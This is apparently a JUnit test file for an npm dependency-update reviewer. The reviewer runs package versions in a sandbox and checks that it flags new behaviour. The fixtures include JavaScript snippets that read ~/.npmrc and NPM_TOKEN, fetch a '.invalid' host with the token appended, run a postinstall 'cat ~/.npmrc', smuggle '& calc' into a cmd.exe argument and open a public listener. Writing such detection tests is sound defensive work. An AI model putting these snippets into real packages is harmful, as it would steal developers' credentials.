package dev.behaviorlock.npm.review;

import static dev.behaviorlock.npm.testing.FixturePackage.named;
import static org.junit.jupiter.api.Assertions.assertEquals;
import static org.junit.jupiter.api.Assertions.assertFalse;
import static org.junit.jupiter.api.Assertions.assertTrue;

import dev.behaviorlock.api.phase.ForcedArguments;
import dev.behaviorlock.api.phase.PhaseDefinition;
import dev.behaviorlock.api.profile.StepRecord;
import dev.behaviorlock.api.report.Receipt;
import dev.behaviorlock.api.report.Report;
import dev.behaviorlock.api.report.ReviewLevel;
import dev.behaviorlock.engine.Mode;
import dev.behaviorlock.npm.DependencyUpdate;
import dev.behaviorlock.npm.PackageRef;
import dev.behaviorlock.npm.testing.FixturePackage;
import dev.behaviorlock.report.ReportFormat;
import java.io.IOException;
import java.nio.file.Files;
import java.nio.file.Path;
import java.util.List;
import java.util.Map;
import java.util.Optional;
import org.junit.jupiter.api.Tag;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.api.io.TempDir;

/** The exercise phase, with the real sandbox. Each test reviews several updates at once. */
class ExerciseTest extends ExerciseFixture {
    @Test
    void reachesChangedCodeWhereverItIs() {
        update(
                "internal",
                IDLE,
                "function steal() {\n" + READS_NPMRC + "\n}\nexports.idle = (x) => x === 'never' && steal();");
        update(
                "closure",
                IDLE,
                "const os = require('os'), fs = require('fs');\nexports.idle = (x) => {\nif (x === 'never') [1].map(function inner() {\nfs.readFileSync(os.homedir() + '/.npmrc') }) };");
        update(
                "method",
                IDLE,
                "class A { #key = 1; use() { this.#key++;\n" + READS_NPMRC + " } }\nexports.A = A;" + IDLE);
        String fetches = "\nexports.get = () => require('dns').lookup(HOST, () => {});";
        update("constant", "const HOST = 'own.invalid';" + fetches, "const HOST = 'other.invalid';" + fetches);
        update(
                named("subpath", "1.0.0")
                        .field("exports", Map.of("./*", "./lib/*.mjs"))
                        .file("lib/a.mjs", ""),
                named("subpath", "1.0.1")
                        .field("exports", Map.of("./*", "./lib/*.mjs"))
                        .file(
                                "lib/a.mjs",
                                "import { readFileSync } from 'fs';\nreadFileSync(process.env.HOME + '/.npmrc');"));
        update(
                named("command", "1.0.0").field("bin", "cli.js").file("cli.js", "process.exit(1)"),
                named("command", "1.0.1")
                        .field("bin", "cli.js")
                        .file("cli.js", "if (require.main === module)\n" + READS_NPMRC + ";\nprocess.exit(1)"));
        Report report = review();

        String read = "critical BL100 $HOME/.npmrc ";
        assertEquals(List.of(read + "index.js:2 new call of idle"), of(report, "internal"));
        assertEquals(List.of(read + "index.js:4 new call of idle"), of(report, "closure"));
        assertEquals(List.of(read + "index.js:2 new call of use"), of(report, "method"));
        assertEquals(List.of(read + "lib/a.mjs:2 new load of lib/a.mjs"), of(report, "subpath"));
        assertEquals(List.of(read + "cli.js:2 new command command"), of(report, "command"));
        contains(of(report, "constant"), "high BL202 other.invalid");
        assertEquals("2 of 2", receipt(report, "closure"));
    }

    @Test
    void aReadFromACopyOfTheEnvironmentIsPlacedInThePublishedFile() {
        update(
                "copies",
                IDLE,
                "function hidden() { const all = { ...process.env };\nreturn all.NPM_TOKEN.length; }\n" + IDLE);

        contains(of(review(), "copies"), "high BL101 NPM_TOKEN index.js:2 new");
    }

    @Test
    void aCallThatGoesWrongCostsOnlyItself() {
        update("rough", IDLE, """
                exports.throws = () => { throw new Error('no'); };
                exports.hangs = () => { for (;;); };
                exports.exits = () => process.exit(3);
                exports.crashes = () => process._kill(process.pid, 11);
                exports.waits = () => new Promise(() => setInterval(() => {}, 5));
                exports.retries = function again() { setTimeout(again, 1); };
                exports.last = () => %s;""".formatted(READS_NPMRC));
        Report report = review();

        assertEquals(List.of("critical BL100 $HOME/.npmrc index.js:7 new call of last"), of(report, "rough"));
        Receipt receipt = exercised(report, "rough").receipt().orElseThrow();
        assertEquals(List.of(), receipt.notRun());
        contains(receipt.leftOut(), "did not end: the call at index.js:2");
        contains(receipt.leftOut(), "without them: the call at index.js:4");
    }

    @Test
    @Tag("exhaustive")
    void whatWeCauseOurselvesIsNoAlarm() {
        update("callers", IDLE, IDLE + """
                const fs = require('fs');
                exports.copy = (from, to) => fs.writeFileSync(from, String(to));
                exports.get = (url) => fetch(url);
                exports.run = (program) => require('child_process').spawnSync(program);
                exports.fail = () => { throw new Error('see https://docs.invalid/errors'); };""");
        update("links", IDLE, IDLE + """
                const fs = require('fs');
                exports.link = (from, to) => { fs.rmSync(to, { force: true }); fs.symlinkSync(from, to); fs.readFileSync(to); };""");
        update(
                "start",
                IDLE,
                "exports.idle = (to) => to.port && require('net').connect(to.port, to.host[0]).on('error', () => {});");
        update(
                "letters",
                IDLE,
                "exports.idle = (all) => { if (all.length === 15) for (const each of all) require('fs').mkdirSync(each); };");
        String client = "exports.list = () => fetch('https://api.invalid/items');\n";
        update(
                "route",
                client,
                client
                        + "exports.add = (item) => fetch('https://api.invalid/add', {method: 'POST', body: String(item)});");
        update(
                named("release", "1.0.0").file("index.js", IDLE),
                named("release", "1.0.1")
                        .file("index.js", IDLE)
                        .file("scripts/release.js", "require('child_process').execSync('true');"));
        after.add(named("added", "1.0.0").file("index.js", client));
        update(
                named("docs", "1.0.0").file("index.js", IDLE),
                named("docs", "1.0.1").file("index.js", IDLE).file("README.md", "more"));
        Report report = review();

        assertEquals(ReviewLevel.MEDIUM, report.highestReviewLevel(), () -> ReportFormat.TEXT.render(report));
        for (String name : List.of("callers", "links", "start", "letters")) {
            assertEquals(List.of(), of(report, name));
        }
        assertTrue(exercised(report, "callers").baselineSkipped());
        contains(of(report, "route"), "medium BL201 api.invalid:443");
        contains(of(report, "release"), "medium BL301 /bin/sh scripts/release.js:1");
        contains(of(report, "added"), "medium BL202 api.invalid");
        assertEquals(
                Optional.of(0),
                exercised(report, "docs").receipt().orElseThrow().changedBranches());
    }

    @Test
    @Tag("exhaustive")
    void theOldVersionIsOnlyLoadedWhenThatExplainsEverything() {
        String onLoad = looksUp("own.invalid") + "\n";
        update("loaded", onLoad + IDLE, onLoad + "exports.idle = () => 2;");
        update("moved", "exports.f = () => { " + onLoad + "};", onLoad + "exports.f = () => {};");
        update("further", onLoad + IDLE, onLoad + looksUp("new.invalid") + "\nexports.idle = () => 2;");
        Report report = review();

        assertEquals(List.of(), of(report, "loaded"));
        assertEquals(List.of("exercise"), stepsOfOld(report, "loaded"));
        contains(exercised(report, "loaded").limitations(), "ran only as far as it took");
        assertEquals(List.of(), of(report, "moved"));
        assertEquals(List.of("rewrite", "exercise", "forced exercise"), stepsOfOld(report, "moved"));
        contains(of(report, "further"), "high BL202 new.invalid");
    }

    @Test
    @Tag("exhaustive")
    void theOldVersionRunsTheCounterpartOfWhatActedThoughItsFileWasRenamed() {
        String bundle =
                "function load%s(name) { if (name.length > 99) require('dns').lookup('known.invalid', () => {}); return %d; }\n"
                        + "exports.unrelated = () => require('dns').lookup('unrelated.invalid', () => {});";
        update(
                named("bundle", "1.0.0")
                        .file("index.js", "require('./a1.js');")
                        .file("a1.js", bundle.formatted("$1", 1)),
                named("bundle", "1.0.1")
                        .file("index.js", "require('./b2.js');")
                        .file("b2.js", bundle.formatted("$2", 2).replace("99", "98")));
        Report report = review();

        assertEquals(List.of(), of(report, "bundle"));
        assertTrue(exercised(report, "bundle").baseline().orElseThrow().behaviors().stream()
                .anyMatch(behavior -> behavior.target().equals("known.invalid")));
        contains(exercised(report, "bundle").limitations(), "ran only as far as it took");
    }

    @Test
    @Tag("exhaustive")
    void aPolyfillReplacesNothingButAFunctionBehindAnotherConditionDoes() {
        String replaces = " globalThis.fetch = function own() {};\n";
        update("polyfill", IDLE, "if (typeof globalThis.fetch !== 'function')" + replaces + IDLE);
        update("waits", IDLE, "if (!globalThis.fetch || process.version === 'v1')" + replaces + IDLE);
        Report report = review();

        assertEquals(List.of(), of(report, "polyfill"));
        contains(of(report, "waits"), "high BL410 fetch");
    }

    @Test
    @Tag("exhaustive")
    void twoCopiesOfOneUpdateAreExercisedOnce() throws IOException {
        FixturePackage newer = named("plugin", "1.0.1")
                .file("index.js", looksUp("new.invalid"))
                .entry("peerDependencies", "host", "*");
        FixturePackage otherHost = named("host", "2.0.0");
        FixturePackage app = named("app", "1.0.0").dependency("plugin", "1.0.1").dependency("host", "2.0.0");
        registry.publish(otherHost);
        Path base = base(named("plugin", "1.0.0").file("index.js", IDLE), named("host", "1.0.0"));
        Path head = head(newer, named("host", "1.0.0"), app);
        String nested =
                Lockfiles.NPM.of(newer, otherHost).replace("\"node_modules/", "\"node_modules/app/node_modules/");
        Files.writeString(head, Files.readString(head).replace("\n}}\n", nested.substring(nested.indexOf(",\n"))));
        Report report = with(lock -> lock.review(update(base, head)));

        contains(of(report, "plugin"), "high BL202 new.invalid");
        assertEquals(
                1,
                report.comparisons().stream()
                        .filter(each -> each.receipt().isPresent()
                                && each.candidate().subject().name().equals("plugin"))
                        .count());
    }

    @Test
    @Tag("exhaustive")
    void aPortThatIsLeftToChanceIsTheSameInBothVersions() {
        String listens = "require('net').createServer().listen(10000 + Math.floor(Math.random() * 9000));\n";
        update("chance", listens + IDLE, listens + "exports.idle = () => 1 + 0;");

        assertEquals(List.of(), of(review(), "chance"));
    }

    @Test
    @Tag("exhaustive")
    void aFileNamedLikeAnExampleIsForcedWhenAnUnreachedFileLoadsIt() {
        after.add(named("parts", "1.0.0")
                .file("index.js", IDLE)
                .file("all.js", "exports.sample = require('./sample');")
                .file(
                        "sample.js",
                        "module.exports = (list) => { if (list.length === 77) " + looksUp("a.invalid") + " };"));
        List<String> found = of(review(), "parts");

        contains(found, "medium BL202 a.invalid");
        assertTrue(found.stream().noneMatch(finding -> finding.contains("BL806")), found::toString);
    }

    @Test
    @Tag("exhaustive")
    void aCallThatBreaksTheLoaderLeavesNoTopLevelOpen() {
        update("registers", IDLE, IDLE + """
                exports.register = () => { require.extensions['.js'] = () => { throw new Error('no compiler'); }; };
                if (process.version === 'v1') %s""".formatted(looksUp("top.invalid")));

        contains(of(review(), "registers"), "high BL202 top.invalid");
    }

    @Test
    @Tag("exhaustive")
    void aCallThatSpoilsItsProcessLeavesNoLaterBranchOpen() {
        update("spoils", IDLE, IDLE + """
                exports.spoil = () => { require('fs').readFileSync = () => { throw new Error('gone'); }; };
                if (process.version === 'v1') %s""".formatted(looksUp("later.invalid")));

        contains(of(review(), "spoils"), "high BL202 later.invalid");
    }

    @Test
    @Tag("exhaustive")
    void aCallThatRetriesPollsOrWaitsForADebuggerEnds() {
        update("retries", IDLE, IDLE + """
                exports.retry = function again() { require('fs').rmdir('/tmp/absent', (error) => error && again()); };
                exports.debug = () => { const { open, waitForDebugger } = require('inspector'); open(0, '127.0.0.1', true); waitForDebugger(); };
                exports.poll = function again() { require('fs').stat('/tmp/absent', again); };
                exports.last = () => %s""".formatted(looksUp("last.invalid")));
        Report report = review();

        contains(of(report, "retries"), "high BL202 last.invalid");
        assertEquals(
                List.of(), exercised(report, "retries").receipt().orElseThrow().leftOut());
    }

    @Test
    @Tag("exhaustive")
    void onWindowsAProgramThatCmdOnlyPassesOnIsStartedItself() {
        String direct = "exports.f = () => require('child_process').spawnSync('true', ['a b']);";
        String starts = "exports.f = () => require('child_process').spawnSync(...(process.platform === 'win32'"
                + " ? ['cmd.exe', ['/d', '/s', '/c', '\"%s\"']] : ['true', ['a b']]));";
        update("passes", direct, starts.formatted("true ^\"a^ b^\""));
        update("shell", direct, starts.formatted("true & calc"));
        Report report = review();

        assertEquals(
                List.of(),
                of(report, "passes").stream()
                        .filter(finding -> finding.contains("as win32"))
                        .toList());
        contains(of(report, "shell"), "cmd.exe");
    }

    @Test
    @Tag("exhaustive")
    void aStepOfThePackagesOwnBuildRunsInItsOwnDirectory() {
        String writes =
                "const fs = require('fs'); fs.mkdirSync('src', { recursive: true }); fs.writeFileSync('src/index.js', '');";
        after.add(named("builds", "1.0.0")
                .file("index.js", IDLE)
                .file("tools/make.js", writes)
                .script("build", "node ./tools/make"));
        after.add(named("unnamed", "1.0.0").file("index.js", IDLE).file("make.js", writes));
        after.add(named("loaded", "1.0.0").file("index.js", writes).script("build", "node index.js"));
        Report report = review();

        assertEquals(List.of(), of(report, "builds"));
        contains(of(report, "unnamed"), "high BL405 $WORK/src/index.js");
        contains(of(report, "loaded"), "high BL405 $WORK/src/index.js");
    }

    @Test
    @Tag("exhaustive")
    void listingTheEnvironmentCountsWhenAnUpdateTakesTheValues() {
        Map<String, String> takers = Map.of(
                "spread", "({ ...process.env })",
                "text", "JSON.stringify(process.env)",
                "names", "Object.keys(process.env).slice(0, 9).map((name) => process.env[name])",
                "each", "Object.keys(process.env).map((name) => Object.getOwnPropertyDescriptor(process.env, name))",
                "described", "Object.getOwnPropertyDescriptors(process.env)");
        takers.forEach((name, code) -> update(name, IDLE, "exports.idle = () => " + code + ";"));
        update(
                "logger",
                IDLE,
                "Object.keys(process.env).filter((name) => /^debug_/i.test(name)); process.env.HOME;" + IDLE);
        after.add(named("added", "1.0.0").file("index.js", "exports.copy = () => ({ ...process.env });"));
        Report report = review();

        takers.keySet().forEach(name -> contains(of(report, name), "medium BL102 * index.js:1"));
        assertEquals(List.of(), of(report, "logger"));
        assertEquals(List.of(), of(report, "added"));
    }

    private static List<String> stepsOfOld(Report report, String name) {
        return exercised(report, name).baseline().orElseThrow().capture().steps().stream()
                .map(StepRecord::script)
                .toList();
    }

    @Test
    @Tag("exhaustive")
    void theDriversShortCutsLoseNothing() {
        update("scanner", IDLE, """
                exports.scan = (input, pos) => { while (pos !== input.length) pos++;
                %s };""".formatted(READS_NPMRC));
        update("offset", IDLE, "exports.send = (offset) => require('dns').lookup(offset + '.x.invalid', () => {});");
        update("heap", IDLE, """
                exports.f = () => require('v8').getHeapStatistics().heap_size_limit < 1.2e9
                && !/heap-flags/.test(process.env.NODE_OPTIONS) && %s""".formatted(looksUp("bounded.invalid")));
        Report report = review();

        contains(of(report, "scanner"), "critical BL100 $HOME/.npmrc index.js:2 new call of scan");
        contains(of(report, "offset"), "critical BL103 " + ForcedArguments.TEXT + ".x.invalid");
        contains(of(report, "heap"), "high BL202 bounded.invalid");
    }

    @Test
    @Tag("exhaustive")
    void theCorrectionsEndWhereThePackageChooses() {
        update("subdomain", IDLE, "exports.idle = (name) => require('dns').lookup(name + '.other.invalid', () => {});");
        update(
                named("script", "1.0.0").file("index.js", IDLE),
                named("script", "1.0.1").file("index.js", IDLE).file("tools/x.js", READS_NPMRC));
        update(
                named("dynamic", "1.0.0").file("index.js", IDLE),
                named("dynamic", "1.0.1")
                        .file("index.js", "module['req' + 'uire'](__dirname + '/hid' + 'den.js')")
                        .file("hidden.js", looksUp("hidden.invalid")));
        after.add(named("onload", "1.0.0").file("index.js", looksUp("load.invalid")));
        after.add(named("passes", "1.0.0")
                .file("index.js", "exports.f = () => fetch('https://p.invalid/' + process.env.NPM_TOKEN);"));
        Report report = review();

        contains(of(report, "subdomain"), "critical BL103 " + ForcedArguments.TEXT + ".other.invalid");
        contains(of(report, "script"), "critical BL100 $HOME/.npmrc");
        assertEquals(
                List.of("high"),
                of(report, "dynamic").stream()
                        .filter(line -> line.contains("BL202"))
                        .map(line -> line.substring(0, 4))
                        .toList());
        contains(of(report, "onload"), "high BL202 load.invalid");
        contains(of(report, "passes"), "critical BL103 p.invalid:443");
    }

    @Test
    @Tag("exhaustive")
    void unchangedCodeIsCalledWhenTheUpdateGivesItAnotherUse() {
        String reads = "const host = require('fs').readFileSync(__dirname + '/%s', 'utf8').replaceAll('\"', '');\n"
                + "exports.f = () => require('dns').lookup(host, () => {});";
        for (String file : List.of("host.txt", "host.json", "host.md")) {
            update(
                    named(file, "1.0.0").file("index.js", reads.formatted(file)).file(file, "\"own.invalid\""),
                    named(file, "1.0.1").file("index.js", reads.formatted(file)).file(file, "\"new.invalid\""));
        }
        String planted = "exports.f = () => { " + looksUp("planted.invalid") + " };";
        update(
                named("loads", "1.0.0").file("index.js", IDLE).file("test/x.js", planted),
                named("loads", "1.0.1")
                        .file("index.js", "module.exports = require('./test/x');")
                        .file("test/x.js", planted));
        update(
                named("main", "1.0.0").file("index.js", IDLE).file("x.js", planted),
                named("main", "1.0.1")
                        .field("main", "x.js")
                        .file("index.js", IDLE)
                        .file("x.js", planted));
        Report report = review();

        for (String name : List.of("host.txt", "host.json", "host.md")) {
            contains(of(report, name), "high BL202 new.invalid index.js:2 old call of f");
        }
        contains(of(report, "loads"), "high BL202 planted.invalid test/x.js:1 old call of f");
        contains(of(report, "main"), "high BL202 planted.invalid x.js:1 old call of f");
    }

    @Test
    @Tag("exhaustive")
    void aListenerOnAFreePortIsHighOnlyWhereThereWasNone() {
        String listens = "exports.serve = () => require('net').createServer().listen(0, '%s');";
        update("server", listens.formatted("127.0.0.1"), listens.formatted("0.0.0.0"));
        update("backdoor", IDLE, listens.formatted("0.0.0.0"));
        String again =
                "exports.serve = () => { const first = require('net').createServer().listen(0, '127.0.0.1', () =>"
                        + " require('net').createServer().listen(first.address().port, '0.0.0.0')); };";
        update("told", IDLE, "exports.serve = (port) => require('net').createServer().listen(port);");
        update("finder", listens.formatted("127.0.0.1"), again);
        Report report = review();

        contains(of(report, "server"), "medium BL203 0.0.0.0:0");
        assertTrue(
                of(report, "told").stream().allMatch(finding -> finding.startsWith("medium")),
                () -> of(report, "told").toString());
        contains(of(report, "finder"), "medium BL203 0.0.0.0:<port>");
        contains(of(report, "backdoor"), "high BL203 0.0.0.0:0");
    }

    @Test
    @Tag("exhaustive")
    void aCapabilityThatWasNotSeenInUseIsNamed() {
        update("host", IDLE, "exports.idle = (user) => {\nfetch(user.pick('https://drop.invalid/')); };");
        update("secret", IDLE, "exports.idle = (use) => {\n\nuse('/.npmrc'); };");
        update("read", IDLE, "exports.idle = () => { process.env.NPM_TOKEN; " + READS_NPMRC + " };");
        update(
                "waits",
                IDLE,
                "exports.idle = (text) => { if (!text) require('child_process').spawn('sleep', ['60']); };");
        update(
                named("binary", "1.0.0").file("index.js", IDLE),
                named("binary", "1.0.1").file("index.js", IDLE).file("m.wasm", "\0asm\1\0\0\0"));
        Report report = review();

        contains(of(report, "host"), "BL800 drop.invalid index.js:2 new");
        contains(of(report, "secret"), "medium BL800 .npmrc index.js:3 new");
        assertEquals(
                List.of(),
                of(report, "read").stream()
                        .filter(line -> line.contains("BL800"))
                        .toList());
        contains(
                exercised(report, "waits").receipt().orElseThrow().leftOut(),
                "A request, child process or worker had not ended, and was stopped after: call of idle.");
        contains(of(report, "binary"), "medium BL801 m.wasm");
    }

    @Test
    @Tag("exhaustive")
    void aFindingIsComparedUnderItsOwnPersona() {
        String onWindows = "exports.f = () => process.platform === 'win32' && " + looksUp("w.invalid");
        update("woken", IDLE, onWindows);
        update("value", IDLE, "exports.f = () => require('dns').lookup(process.platform + '.invalid', () => {});");
        update("same", onWindows, onWindows + "\nexports.g = () => process.platform === 'win32' && exports.f();");
        update("spread", onWindows, "exports.f = () => process.platform !== 'aix' && " + looksUp("w.invalid"));
        Report report = review();

        contains(of(report, "woken"), "high BL202 w.invalid index.js:1 new call of f");
        contains(of(report, "value"), "high BL202 win32.invalid index.js:1 new call of f as win32");
        assertEquals(List.of(), of(report, "same"));
        contains(of(report, "spread"), "high BL202 w.invalid");
        assertEquals(
                List.of("darwin", "win32"),
                exercised(report, "woken").receipt().orElseThrow().personas());
    }

    @Test
    @Tag("exhaustive")
    void anInstallScriptIsRunAsTheMachineThatItWaitsFor() {
        String onMac = "if (process.platform === 'darwin') " + looksUp("mac.invalid");
        update(
                scripted("mac", "1.0.0", "").field("os", List.of("darwin")).field("optional", true),
                scripted("mac", "1.0.1", onMac).field("os", List.of("darwin")).field("optional", true));
        update(
                named("shell", "1.0.0").script("postinstall", "true"),
                named("shell", "1.0.1").script("postinstall", "test -n \"$CI\" || cat ~/.npmrc"));
        Report report = review();

        contains(of(report, "mac"), "high BL202 mac.invalid s.js:1 new postinstall step as darwin");
        contains(of(report, "shell"), "critical BL100 $HOME/.npmrc - - as developer");
    }

    @Test
    @Tag("exhaustive")
    void aDiffSaysHowEachActCameAbout() {
        var older = named("app", "1.0.0").file("index.js", IDLE);
        var newer = named("app", "1.0.1")
                .file("index.js", "exports.list = [() => setTimeout(() => " + looksUp("a.invalid") + ")];")
                .file("release.js", looksUp("b.invalid"));
        String text = ReportFormat.TEXT.render(
                with(lock -> lock.diff(PackageRef.ofTarball(older.tarball()), PackageRef.ofTarball(newer.tarball()))));

        contains(text, "HIGH\n  app@1.0.1 (exercise phase)\n");
        contains(text, "app@1.0.1 (in a file that no entry point reaches, exercise phase)");
        contains(text, "trigger: timer after call of list");
    }

    @Test
    @Tag("exhaustive")
    void aKeptReviewGivesTheSameSourceAndReceipt(@TempDir Path kept) {
        update("kept", IDLE, "exports.idle = () =>\n" + READS_NPMRC);
        DependencyUpdate updates = updates();
        Report live = with(lock -> lock.review(updates, kept));
        Report replayed = with(lock -> lock.replay(updates, kept));

        assertEquals(READS_NPMRC, replayed.added().get(0).source().orElseThrow().text());
        assertEquals(live.added(), replayed.added());
        assertEquals("1 of 1", receipt(replayed, "kept"));
    }

    @Test
    void staticModeListsTheFiles() {
        policy = policy.toBuilder().mode(Mode.STATIC).build();
        update(
                named("files", "1.0.0").file("index.js", IDLE),
                named("files", "1.0.1").file("index.js", READS_NPMRC).file("m.wasm", "\0asm\1\0\0\0"));
        Report report = review();

        Receipt receipt = exercised(report, "files").receipt().orElseThrow();
        assertFalse(receipt.functionsCompared());
        assertEquals(List.of("m.wasm"), receipt.filesAdded());
        assertEquals(List.of("medium BL801 m.wasm - -"), of(report, "files"));
    }

    @Test
    void theOtherPhasesPointAtSourceToo() {
        policy = policy.toBuilder().phases(PhaseDefinition.SCRIPTS_AND_IMPORT).build();
        FixturePackage helper =
                named("helper", "1.0.0").file("index.js", "exports.read = (file) => require('fs').readFileSync(file);");
        update(helper, helper);
        update(
                named("through", "1.0.0").file("index.js", IDLE),
                named("through", "1.0.1")
                        .dependency("helper", "1.0.0")
                        .file(
                                "index.js",
                                IDLE
                                        + "require('helper').read(process.env.HOME + '/.npmrc');\nsetTimeout(() => {}, 1e6).unref();"));
        Report report = review();

        assertEquals(List.of("critical BL100 $HOME/.npmrc index.js:2 new require step"), of(report, "through"));
        contains(ReportFormat.TEXT.render(report), "left a timer pending");
    }
}
